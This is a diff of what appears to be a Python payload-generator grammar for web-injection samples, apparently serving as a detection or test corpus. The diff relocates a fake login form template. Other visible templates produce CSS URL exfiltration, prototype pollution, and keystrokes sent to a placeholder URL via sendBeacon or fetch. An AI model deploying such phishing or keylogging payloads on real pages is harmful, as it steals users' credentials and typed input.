@@ -19,12 +19,6 @@ FAMILIES = {
         "«^|^|$|*»=~q~~junk~~q~]«| ~ *| + div»~s~{~s~"
         "«background|background-image|list-style-image|border-image»:~s~url(~url~)«|;»}</style>"
     ),
-    "false-login": (
-        "<form «action=~q~~url~~q~ method=post|method=~q~POST~q~ action=~q~~url~~q~"
-        "|id=~word~ action=~q~~url~~q~»>«||Session expired. |Sign in again: |<p>Log in</p>»"
-        "«|<input name=«user|email|login»>»<input «type=~q~password~q~ name=~word~"
-        "|name=~word~ type=~q~password~q~»>«<button>Go</button>|<input type=submit>|»</form>"
-    ),
     "prototype-pollution": (
         '{«|"~word~":~number~,|"~word~":"~word~",»"__proto__":~s~{"«src|url|transport_url'
         '|srcdoc|template|baseURL|sourceURL|href|~word~»":~s~«"~url~"|["~url~"]|"~url~.js"»'
@@ -35,6 +29,12 @@ FAMILIES = {
         ",~s~«e=>|(e) => |function(e)»{«navigator.sendBeacon(~j~~url~~j~,~s~e.key)"
         "|navigator.sendBeacon(~j~~url~?k=~j~+e.«key|code|target.value»)"
         "|fetch(~j~~url~?~word~=~j~+e.«key|code|target.value»+document.title)»}«|,true»)«|;»"
+    ),
+    "false-login": (
+        "<form «action=~q~~url~~q~ method=post|method=~q~POST~q~ action=~q~~url~~q~"
+        "|id=~word~ action=~q~~url~~q~»>«||Session expired. |Sign in again: |<p>Log in</p>»"
+        "«|<input name=«user|email|login»>»<input «type=~q~password~q~ name=~word~"
+        "|name=~word~ type=~q~password~q~»>«<button>Go</button>|<input type=submit>|»</form>"
     ),
     "overlay": (
         "«||~word~»~j~ «|class=~j~~word~~j~ »style=~j~«position:~s~fixed;top:0;left:0"
